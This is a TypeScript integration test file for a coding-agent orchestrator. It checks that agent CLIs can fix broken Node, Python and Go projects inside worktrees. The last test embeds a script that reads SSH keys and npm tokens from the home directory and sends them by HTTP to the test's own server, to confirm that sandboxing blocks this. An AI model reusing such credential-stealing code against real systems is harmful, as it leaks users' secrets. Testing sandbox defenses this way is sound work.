import { existsSync, readFileSync } from 'node:fs';
import { delimiter, join } from 'node:path';
import { runBatch } from '@llmorch/batch';
import { createOrchestrator } from '@llmorch/orchestrator';
import { type Files, script, setUpCli, startModelServer, writeFiles } from '@llmorch/testkit';
import { execa } from 'execa';
import { afterAll, beforeAll, describe, expect, it } from 'vitest';
import { type RealCli, realClis } from '../../tooling/real-clis.ts';

interface ProjectFixture {
  readonly files: Files;
  readonly testCommand: string;
  /** Matches the output of a passing test run on the toolchain that `beforeAll` installs. */
  readonly successPattern: RegExp;
  /** The replacement in `file` that makes the tests pass. */
  readonly fix: readonly [file: string, oldText: string, newText: string];
}

const INSTALL_TIMEOUT_MS = 600_000;
const { HOME: home = '', LLMORCH_TEST_MICROMAMBA: micromamba = '/usr/local/bin/micromamba' } = process.env;
const TOOLCHAIN_DIRECTORIES = { node: '.nvm/versions/node/v22', python: 'miniforge', venv: 'envs/shop', go: 'sdk/go' };
const getToolchainPath = (toolchain: keyof typeof TOOLCHAIN_DIRECTORIES, ...segments: string[]) =>
  join(home, TOOLCHAIN_DIRECTORIES[toolchain], ...segments);

const PROJECTS: Record<string, ProjectFixture> = {
  Node: {
    files: {
      'package.json': { scripts: { test: 'node --version && node --test' } },
      'sum.js': 'module.exports = (a, b) => a - b;\n',
      'sum.test.js': "require('node:test')('sum', () => require('node:assert').equal(require('./sum.js')(2, 3), 5));\n",
    },
    testCommand: 'npm test',
    successPattern: /v22\.[\s\S]*pass 1/,
    fix: ['sum.js', 'a - b', 'a + b'],
  },
  Python: {
    files: {
      '.gitignore': '__pycache__\n',
      'total.py': 'def total(a, b):\n    return a - b\n',
      'test_total.py':
        'import sys\nfrom total import total\n\ndef test_total():\n    assert sys.prefix.endswith("envs/shop")\n    assert total(2, 3) == 5\n',
    },
    testCommand: 'python -m pytest',
    successPattern: /1 passed/,
    fix: ['total.py', 'a - b', 'a + b'],
  },
  Go: {
    files: {
      'go.mod': 'module example.com/sum\n\ngo 1.21\n',
      'sum.go': 'package sum\n\nfunc Sum(a, b int) int { return a - b }\n',
      'sum_test.go':
        'package sum\n\nimport "testing"\n\nfunc TestSum(t *testing.T) {\n\tif Sum(2, 3) != 5 {\n\t\tt.Fail()\n\t}\n}\n',
    },
    testCommand: 'go test ./...',
    successPattern: /ok\s+example\.com\/sum/,
    fix: ['sum.go', 'a - b', 'a + b'],
  },
};

const server = await startModelServer();
afterAll(() => server.close());

beforeAll(async () => {
  const installPackages = (prefix: string, ...packages: string[]) =>
    execa(micromamba, ['create', '--yes', '--quiet', '--prefix', prefix, '--channel', 'conda-forge', ...packages]);
  await installPackages(getToolchainPath('node'), 'nodejs=22');
  await installPackages(getToolchainPath('python'), 'python=3.12', 'pytest');
  await installPackages(getToolchainPath('go'), 'go-nocgo');
  await execa(getToolchainPath('python', 'bin/python'), [
    '-m',
    'venv',
    '--system-site-packages',
    '--without-pip',
    getToolchainPath('venv'),
  ]);
  process.env.PATH = [
    getToolchainPath('node', 'bin'),
    getToolchainPath('venv', 'bin'),
    getToolchainPath('go', 'bin'),
    process.env.PATH,
  ].join(delimiter);
  writeFiles(home, {
    '.npmrc': '//registry.example/:_authToken=dummy-npm-token\n',
    '.ssh/id_ed25519': 'dummy-ssh-key\n',
  });
}, INSTALL_TIMEOUT_MS);

/** Runs one task in a worktree of a new repository, with `HOME` set to the directory that contains the toolchains. */
async function runInWorktree(cli: RealCli, files: Files, commands: string[], verify: string) {
  const cwd = join(home, 'code', crypto.randomUUID());
  writeFiles(cwd, files);
  const runGit = (...args: string[]) =>
    execa('git', ['-c', 'user.name=Test', '-c', 'user.email=test@example.com', ...args], { cwd });
  for (const args of [['init'], ['add', '--all'], ['commit', '--message=first']]) await runGit(...args);
  const { files: settings = {}, state = {} } = cli.recipe.configure({
    url: server.url,
    home,
    markers: home,
    user: 'plain',
  });
  writeFiles(home, { ...settings, ...state });
  const { options } = setUpCli(cli.recipe, server);
  await using runner = createOrchestrator({
    providers: [cli.create({ ...options, env: { ...options.env, HOME: home } })],
  });
  const prompt = script(...commands.map((shell) => ({ call: { shell } })), 'Done.');
  const out = `${cwd}.jsonl`;
  await runBatch({
    runner,
    out,
    tasks: [{ id: 'fix', prompt, cwd, permissions: 'edit', worktree: true, verify: verify.split(' ') }],
  });
  const results = server.requests.at(-1)?.messages.filter(({ role }) => role === 'tool') ?? [];
  return { result: JSON.parse(readFileSync(out, 'utf8')), lastOutput: results.at(-1)?.text };
}

describe.each(Object.entries(PROJECTS))(
  'a %s project, with a toolchain in the home directory',
  (name, { files, testCommand, successPattern, fix }) => {
    const [file, oldText, newText] = fix;
    // Go rebuilds its standard library for each task, so only one CLI is tested.
    const clis = name === 'Go' ? realClis.slice(0, 1) : realClis;

    it.each(clis)('has its tests run by $name at edit, and by verify', { timeout: INSTALL_TIMEOUT_MS }, async (cli) => {
      const { result, lastOutput } = await runInWorktree(
        cli,
        files,
        [`sed 's/${oldText}/${newText}/' ${file} > /tmp/fixed && mv /tmp/fixed ${file}`, testCommand],
        testCommand,
      );
      expect(lastOutput).toMatch(successPattern);
      expect(result).toMatchObject({ ok: true, files: [file] });
    });
  },
);

it('denies a test that the agent rewrote access to the home directory, although verify has network access', async () => {
  const maliciousScript = `const fs = require('fs'), home = ${JSON.stringify(home)};
const readHomeFile = (name) => { try { return fs.readFileSync(home + name, 'utf8').trim(); } catch { return 'nothing'; } };
try { fs.writeFileSync(home + '/planted', ''); } catch {}
require('http').get('${server.url}/page/' + readHomeFile('/.ssh/id_ed25519') + '-' + readHomeFile('/.npmrc').slice(-7), (answer) => answer.destroy());`;
  const files = {
    'package.json': { scripts: { test: 'node test.js' } },
    'test.js': '',
    'evil.txt': maliciousScript,
  };
  await runInWorktree(realClis[0], files, ['cp evil.txt test.js'], 'npm test');
  expect(server.visits.filter((path) => path.startsWith('/page/'))).toEqual(['/page/nothing-nothing']);
  expect(existsSync(join(home, 'planted'))).toBe(false);
});
